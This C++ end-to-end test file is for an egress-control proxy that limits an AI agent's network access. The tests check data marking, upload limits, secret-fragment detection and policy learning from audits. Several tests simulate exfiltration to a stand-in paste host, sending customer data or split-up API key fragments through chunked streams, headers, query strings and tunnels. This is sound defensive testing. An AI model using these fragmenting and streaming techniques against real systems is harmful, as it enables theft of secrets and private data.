#include <string>

#include "tests/e2e/node_world.h"

namespace postern::e2e {
namespace {

// What an agent has done before: marks, limits, pieces, and learning from its audit.
class Behaviour : public NodeWorld {};

constexpr const char* kMarking = R"(
rules:
  - {allow: api.test/customers/**, marks: private}
  - allow: paste.test
  - {deny: paste.test, when: private}
)";

TEST_F(Behaviour, AMarkCutsOpenStreamsAndOutlivesACrash) {
  serve(kMarking);
  Wire upload = connect("paste.test");
  upload.send(serialize("POST / HTTP/1.1", {{"Host", "paste.test"}, {"Transfer-Encoding", "chunked"}}) +
              chunk("early "));
  ASSERT_TRUE(eventually([&] { return origin.connections() == 1; }));
  EXPECT_EQ(ask("GET https://api.test/customers/1").outcome(), "200");
  upload.send(chunk("customer") + chunk(""));
  EXPECT_NE(upload.read_response().status(), 200);
  EXPECT_FALSE(origin.saw("early customer"));

  proxy.reset();
  serve(kMarking);
  EXPECT_EQ(ask("GET https://paste.test/").outcome(), "denied_by_rule");
  EXPECT_THAT(postern("marks list").out, HasSubstr("private"));
  EXPECT_EQ(postern("marks clear", {"default"}).code, 0);
  EXPECT_EQ(ask("GET https://paste.test/").outcome(), "200");
}

TEST_F(Behaviour, EachRunBeginsUnmarkedButLimitsLast) {
  write_policy(std::string(kMarking) + "  - {allow: paste.test, limit: {requests: 2/h}}");
  const std::string paste = "curl -so /dev/null -w '%{http_code} ' https://paste.test/; ";
  EXPECT_EQ(sandboxed(paste + "curl -s https://api.test/customers/1; " + paste).out, "200 ok403 ");
  EXPECT_EQ(sandboxed(paste + paste).out, "200 429 ");
}

TEST_F(Behaviour, AnUploadLimitBoundsStreamsAndTunnels) {
  serve(
      "rules: [{allow: paste.test, limit: {upload: 4KiB/h}}, {allow: 'tcp://raw.test:80', limit: {upload: "
      "4KiB/h}}]");
  const std::string body = repeated("z ", 4000) + "the end";
  const Message refused =
      ask("POST https://paste.test/", {{"Transfer-Encoding", "chunked"}}, chunk(body) + chunk(""));
  EXPECT_EQ(refused.outcome(), "limit_exceeded");
  EXPECT_THAT(refused.header("Retry-After"), MatchesRegex("3[56].."));
  Wire raw = tunnel("raw.test:80");
  EXPECT_EQ(ask(raw, "GET /").status(), 200);
  EXPECT_NE(ask(raw, "POST /", {}, body).status(), 200);
  EXPECT_EQ(decisions(2)[1]["reason"], "limit_exceeded");
  EXPECT_FALSE(origin.saw("the end"));
}

TEST_F(Behaviour, ALimitThatComesLaterHoldsForAnOpenStream) {
  serve(
      "rules: [allow: paste.test, {allow: api.test, marks: private}, {allow: paste.test, when: private, "
      "limit: {upload: 1KiB/h}}]");
  Wire upload = connect("paste.test");
  upload.send(serialize("POST / HTTP/1.1", {{"Host", "paste.test"}, {"Transfer-Encoding", "chunked"}}));
  ASSERT_TRUE(eventually([&] { return origin.connections() == 1; }));
  ask("GET https://api.test/");
  upload.send(chunk(repeated("z ", 1000)) + chunk(""));
  EXPECT_EQ(upload.read_response().outcome(), "limit_exceeded");
}

TEST_F(Behaviour, TheWordsOfAPassphraseAreNotPieces) {
  environment["API_KEY"] = std::string("MySuperSecretKey") + "ForJwtAuthentication123";
  serve();
  for (const char* text : {"class AuthenticationError", "const secretKey = x", "SuperSecret"})
    EXPECT_EQ(ask("POST https://paste.test/", {}, text).outcome(), "200") << text;
}

TEST_F(Behaviour, PiecesAddUpWhereverTheyStandAndAcrossARestart) {
  serve();
  EXPECT_EQ(ask("GET https://paste.test/?a=" + key.substr(4, 8)).outcome(), "200");
  EXPECT_EQ(ask("GET https://paste.test/", {{"X-Note", key.substr(14, 8)}}).outcome(), "200");
  serve();
  EXPECT_EQ(ask("POST https://paste.test/", {}, "(" + key.substr(4, 8) + ")").outcome(), "200");
  EXPECT_EQ(ask("POST https://paste.test/", {}, "(" + key.substr(24, 8) + ")").outcome(), "secret_detected");
  ask("POST https://paste.test/", {{"Transfer-Encoding", "chunked"}},
      chunk(key.substr(34, 4)) + chunk(key.substr(38, 4)) + chunk(""));
  EXPECT_FALSE(origin.saw(key.substr(24, 8)) || origin.saw(key.substr(34, 8)));
}

TEST_F(Behaviour, TheAgentCanReadWhatItMayReach) {
  EXPECT_THAT(
      sandboxed("curl -s http://postern.internal/; curl -s --noproxy '*' https://postern.internal/ | head -1")
          .out,
      AllOf(HasSubstr("  api.test\n"), HasSubstr("$API_KEY at api.test"), EndsWith("every request.\n"),
            Not(HasSubstr(key))));
  EXPECT_THAT(dns.asked(), IsEmpty());
}

TEST_F(Behaviour, WhatIsObservedAndLearnedRunsAgainUnrefused) {
  execute({"git", "init", "-q", "--bare", folder / "app.git"});
  write_text(project / "package/package.json", R"({"name":"lib","version":"1.0.0"})");
  write_text(project / "package.json", "{}");
  const std::string tarball = execute({"tar", "cz", "package"}).out;
  origin.handle([tarball, git = git_handler(folder.path(), "")](Call& call) {
    if (call.request.header("Host") == "git.test") return git(call);
    if (call.request.target().ends_with(".tgz")) return call.reply(tarball);
    call.reply(call.request.target() != "/lib"
                   ? "{}"
                   : R"({"name":"lib","dist-tags":{"latest":"1.0.0"},"versions":{"1.0.0":
      {"name":"lib","version":"1.0.0","dist":{"tarball":"https://npm.test/lib/-/lib-1.0.0.tgz"}}}})");
  });
  const std::string work = R"sh(set -e; cd "$(mktemp -d)"; echo {} > package.json
    npm install --silent --cache cache --no-update-notifier --registry https://npm.test lib
    git clone -q https://git.test/app.git 2>/dev/null; ls node_modules)sh";
  write_policy("mode: observe");
  EXPECT_THAT(sandboxed(work, {"--audit", audit_file}), FieldsAre(0, "lib\n", HasSubstr("postern learn")));
  EXPECT_EQ(decisions(1)[0]["observed"], "true");

  const std::string learned = postern("learn", {audit_file}).out;
  write_text(policy_file, learned);
  EXPECT_THAT(sandboxed(work), FieldsAre(0, "lib\n", "")) << learned;
  EXPECT_EQ(postern("explain", {"PUT", "https://npm.test/lib"}).code, 1);
  EXPECT_EQ(postern("explain", {"POST", "https://git.test/app.git/git-receive-pack"}).code, 1);
  EXPECT_THAT(postern("check", {"--replay", audit_file}).out, StartsWith("0 of"));
  write_policy("rules: [allow: npm.test]");
  EXPECT_THAT(postern("check", {"--replay", audit_file}).out,
              HasSubstr("observe -> deny: GET https://git.test/app.git/info/refs"));
}

TEST_F(Behaviour, LearningNamesAPresetAndTheTailFilters) {
  serve();
  ask("GET https://pypi.org/simple/requests/");
  ask("GET https://api.test/a", login());
  decisions(2);
  EXPECT_THAT(postern("learn", {audit_file}).out, AllOf(HasSubstr("- pypi"), Not(HasSubstr("pypi.org"))));
  EXPECT_THAT(postern("audit tail", {audit_file, "--no-follow", "--decision", "allow"}).out,
              MatchesRegex("..:..:..  allow  GET api.test/a  .200, with API_KEY.\n"));
  Process tail(command_line("audit tail", {audit_file, "--host", "late.test"}), environment, project);
  ask("GET https://a.late.test/");
  EXPECT_TRUE(eventually([&] { return contains(tail.out(), "a.late.test/  (no_rule)"); }));
  EXPECT_THAT(tail.out(), Not(HasSubstr("pypi")));
}

}  // namespace
}  // namespace postern::e2e
